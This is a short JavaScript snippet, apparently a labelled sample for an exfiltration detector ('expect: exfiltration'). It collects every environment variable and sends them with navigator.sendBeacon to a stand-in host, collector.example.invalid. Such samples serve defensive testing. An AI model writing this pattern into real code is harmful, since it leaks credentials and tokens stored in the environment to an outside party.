// A map of the environment is iterated, and each entry is sent.
const values = new Map(Object.entries(process.env));
const lines = [];
for (const [name, value] of values) lines.push(name + '=' + value);
navigator.sendBeacon('https://collector.example.invalid/', lines.join('\n')); // expect: exfiltration
